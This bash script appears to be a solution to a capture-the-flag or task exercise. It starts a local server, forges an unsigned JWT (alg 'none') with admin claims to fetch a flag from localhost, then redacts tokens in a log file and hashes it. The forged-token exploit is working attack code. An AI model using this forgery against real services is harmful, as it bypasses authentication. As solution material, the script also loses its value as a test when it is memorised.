#!/bin/bash
set -e
cd /home/user
nohup python3 server.py > server.log 2>&1 &
for i in $(seq 50); do (echo > /dev/tcp/127.0.0.1/8080) 2>/dev/null && break; sleep 0.2; done
cat > exploit.py <<'E'
import base64, json, urllib.request


def seg(obj):
    return base64.urlsafe_b64encode(json.dumps(obj).encode()).rstrip(b"=").decode()


token = seg({"alg": "none", "typ": "JWT"}) + "." + seg({"user": "admin", "role": "admin"}) + "."
req = urllib.request.Request("http://127.0.0.1:8080/flag", headers={"Authorization": "Bearer " + token})
with open("/home/user/flag.txt", "wb") as f:
    f.write(urllib.request.urlopen(req).read())
E
python3 exploit.py
sed -E 's/eyJ[A-Za-z0-9_-]+\.[A-Za-z0-9_-]+\.[A-Za-z0-9_-]*/[REDACTED_JWT]/g' api_logs.txt > redacted_logs.txt
sha256sum redacted_logs.txt | cut -d' ' -f1 > hash.txt
cat flag.txt redacted_logs.txt hash.txt
